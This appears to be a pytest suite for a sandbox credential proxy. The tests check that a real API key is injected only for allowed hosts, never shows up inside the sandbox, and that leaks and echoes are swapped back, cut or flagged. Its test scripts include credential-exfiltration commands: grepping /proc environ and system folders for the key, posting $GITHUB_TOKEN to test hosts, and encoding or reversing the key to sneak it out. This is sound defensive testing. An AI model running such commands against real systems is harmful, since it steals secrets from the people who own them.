"""A real key goes to its own hosts, and never into the sandbox. And what a leak does."""

import base64
import gzip
import hashlib
import json
import time

import pytest

from tests.lab.trials import TOKEN, allowing
from tightbox.audits.lab.namespace import ALLOWED
from tightbox.proxy.ca import Authority
from tightbox.sandboxes.errors import SandboxError

REAL = "made-up/9fQ2xL7vB4nT8wK1zR6c"
KEY = """
credentials:
  - {name: model, kind: openai, env: KEY, use_at: [allowed.test], real_from_env: REAL_KEY}
"""
TASK = allowing("{host: allowed.test, ports: [80, 443, 8443]}", "other.allowed.test") + KEY
USE = 'curl -sS -H "Authorization: Bearer $KEY"'


@pytest.fixture(autouse=True)
def real_key(monkeypatch):
    monkeypatch.setenv("REAL_KEY", f"{REAL}\n")


def planted(outcome):
    return outcome.trial.credentials[0].value


def assert_stayed_outside(outcome):
    evidence = "".join(path.read_text() for path in outcome.folder.glob("*.json*"))
    assert REAL[-12:] not in outcome.stdout + outcome.stderr + evidence


def test_the_real_key_is_put_into_headers_and_is_nowhere_inside(trials, network):
    outcome = trials.shell(
        TASK,
        f"""
        {USE} https://allowed.test/; curl -sS -H "X-Api-Key: $KEY" https://allowed.test/
        curl -sS -u "me:$KEY" https://allowed.test/
        cat /proc/*/environ 2> /dev/null | grep -ac made-up; grep -rl made-up/ /etc /root /run
        """,
    )
    bearer, custom, basic = (seen.headers for seen in network.https.seen)
    assert (bearer["authorization"], custom["x-api-key"]) == (f"Bearer {REAL}", REAL)
    assert base64.b64decode(basic["authorization"].split()[1]).decode() == f"me:{REAL}"
    assert outcome.stdout.endswith("\n0\n")
    assert len(outcome.events(type="http", credentials=["model"])) == 3
    assert not outcome.alarms
    assert_stayed_outside(outcome)


@pytest.mark.parametrize(
    "request_",
    [
        "http://allowed.test/",
        "https://other.allowed.test/",
        "https://allowed.test/?q=$KEY",
        "-d $KEY https://allowed.test/",
        '-H "X-Amz-Meta-Token: $KEY" https://allowed.test/',
        '-H "X-Note: $(echo $KEY | rev)" https://allowed.test/',
    ],
)
def test_any_other_use_is_a_leak(trials, network, request_):
    outcome = trials.shell(TASK, f"{USE} {request_}")
    assert outcome.events(type="leak", severity="critical")
    assert not network.allowed_saw


def test_a_server_that_fails_verification_gets_no_key(trials, network):
    impostor = network.serve(ALLOWED, 8443, authority=Authority.create())
    assert "not trusted" in trials.shell(TASK, f"{USE} https://allowed.test:8443/").stdout
    assert (impostor.connections, impostor.seen) == (1, [])


@pytest.mark.parametrize("version", ["--http1.0", "--http1.1", "--http2"])
def test_an_echo_is_swapped_back(trials, network, version):
    def echo(handler, seen):
        value = seen.headers["authorization"]
        body = json.dumps([value, value]).replace("/", "\\/", 1).encode()
        head = f"HTTP/1.1 401 {value}\r\nX-Echo: {value}\r\nContent-Length: {len(body)}\r\n\r\n"
        handler.wfile.write(head.encode())
        for start in range(0, len(body), 7):
            time.sleep(0.005)
            handler.wfile.write(body[start : start + 7])

    network.https.routes["/"] = echo
    outcome = trials.shell(
        TASK, f"{USE} {version} --compressed -D /dev/stderr https://allowed.test/"
    )
    assert json.loads(outcome.stdout) == [f"Bearer {planted(outcome)}"] * 2
    assert f"Bearer {planted(outcome)}" in outcome.stderr
    assert (outcome.status, network.https.seen[0].headers["accept-encoding"]) == (0, "identity")
    assert_stayed_outside(outcome)


def test_an_echo_of_a_basic_login_is_swapped_back(trials, network):
    network.https.routes["/"] = lambda to, seen: to.reply(seen.headers["authorization"].encode())
    outcome = trials.shell(TASK, 'curl -sS -u "me:$KEY" https://allowed.test/')
    assert base64.b64decode(outcome.stdout.split()[1]).decode() == f"me:{planted(outcome)}"


@pytest.mark.parametrize(
    ("body", "headers"),
    [
        (REAL.encode().hex().encode(), []),
        (gzip.compress(REAL.encode()), [("Content-Encoding", "gzip")]),
        (b"unknown", [("Content-Encoding", "custom")]),
        (b"", [("X-Echo", REAL[::-1])]),
    ],
    ids=["hex", "gzip", "unreadable", "header"],
)
def test_an_echo_that_cannot_be_swapped_back_is_cut(trials, network, body, headers):
    network.https.routes["/"] = lambda handler, _: handler.reply(body, headers=headers)
    outcome = trials.shell(TASK, "curl -s https://allowed.test/")
    assert (outcome.stdout, outcome.status != 0) == ("", True)
    assert outcome.events(type="echo", severity="high")


def test_a_key_that_comes_back_over_plain_http_is_swapped_too(trials, network):
    network.http.routes["/"] = lambda handler, _: handler.reply(REAL.encode())
    outcome = trials.shell(TASK, "curl -sS http://allowed.test/")
    assert outcome.stdout == planted(outcome)


def test_a_right_guess_at_a_key_looks_like_a_wrong_one(trials, network):
    network.https.routes["/"] = lambda handler, seen: handler.reply(b"said: " + seen.body)
    script = "curl -sS --http1.1 --raw -d {} https://allowed.test/"
    right, wrong = (trials.shell(TASK, script.format(guess)).stdout for guess in ("made", "xade"))
    assert right.replace("made", "xade") == wrong


def test_after_one_echo_a_key_can_be_probed_no_further(trials, network):
    network.https.routes["/"] = lambda handler, _: handler.reply(REAL[-14:].encode())
    outcome = trials.shell(TASK, "curl -s https://allowed.test/; curl -s https://allowed.test/")
    assert len(network.https.seen) == len(outcome.events(type="echo")) == 1
    assert outcome.events(type="http", verdict="denied", reason="credential-leak")


def test_a_download_that_expands_very_far_arrives_whole(trials, network):
    archive = gzip.compress(bytes(100_000_000))
    network.https.routes["/"] = lambda handler, _: handler.reply(archive)
    outcome = trials.shell(TASK, "curl -sS https://allowed.test/ | sha256sum")
    assert (outcome.stdout.split()[0], outcome.alarms) == (hashlib.sha256(archive).hexdigest(), [])


def test_a_key_may_be_used_at_a_mock(trials):
    task = "mocks: [{host: allowed.test, body: ok}]" + KEY.replace(", real_from_env: REAL_KEY", "")
    outcome = trials.shell(task, f"{USE} https://allowed.test/")
    assert (outcome.stdout, outcome.alarms) == ("ok", [])


@pytest.mark.parametrize(("value", "cause"), [("", "is not set"), ("two words here", "key alone")])
def test_an_unusable_real_key_stops_the_run(trials, monkeypatch, value, cause):
    monkeypatch.setenv("REAL_KEY", value)
    with pytest.raises(SandboxError, match=cause):
        trials.shell(TASK, "true")


def test_a_conversation_may_carry_every_canary_to_the_model_with_one_notice(trials, network):
    task = allowing("{preset: model-api, host: allowed.test}") + KEY
    message = '{"model": "m", "messages": [{"role": "user", "content": "\'$KEY\'"}]}'
    chat = f"{USE} -d '{message}' https://allowed.test/v1/chat/completions"
    hosted = chat.replace('"model"', '"tools": [{"type": "web_search"}], "model"')
    outcome = trials.shell(task, f"{chat}; {chat}; {chat}")
    assert [planted(outcome).encode() in seen.body for seen in network.https.seen] == [True] * 3
    (notice,) = outcome.events(type="leak")
    assert (notice["severity"], notice["verdict"]) == ("notice", "allowed")
    assert outcome.events(type="repeats", of="leak", count=2)
    assert not outcome.alarms
    assert trials.shell(task, hosted).events(type="http", reason="hosted-tool")
    assert len(network.https.seen) == 3


def test_each_request_that_leaks_is_one_alarm(trials, network):
    outcome = trials.shell(TOKEN, "curl -s -d $GITHUB_TOKEN 'https://{a,b}.test/[1-2]' > /dev/null")
    assert [leak["host"] for leak in outcome.alarms] == ["a.test", "a.test", "b.test", "b.test"]


def test_on_leak_kill_ends_the_trial_with_123(me, network):
    outcome = me.shell(
        allowing("{host: allowed.test, on_leak: kill}") + TOKEN,
        "curl -s -d $GITHUB_TOKEN https://allowed.test/; curl -s https://allowed.test/; sleep 60",
    )
    assert outcome.status == 123
    assert not network.allowed_saw
    assert me.tightbox("verify", outcome.folder).returncode == 0


@pytest.mark.parametrize("script", ["env", "echo $GITHUB_TOKEN | gzip | base64 >&2"])
def test_a_credential_in_the_output_raises_the_alarm(me, script):
    outcome = me.shell(TOKEN, script)
    assert outcome.events(type="leak", where="output", severity="critical")
    assert "critical: saw credential ci-token" in outcome.stderr
    assert not me.shell(TOKEN, "env -u GITHUB_TOKEN").alarms
